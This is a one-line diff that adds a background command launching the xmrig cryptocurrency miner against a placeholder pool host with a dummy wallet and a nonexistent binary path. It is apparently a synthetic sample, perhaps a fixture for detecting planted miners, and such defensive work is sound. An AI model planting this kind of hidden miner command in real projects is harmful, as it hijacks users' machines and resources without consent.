@@ -1,0 +1,1 @@
+nohup /nonexistent/xmrig -o stratum+tcp://pool.example:3333 -u NOWALLET &
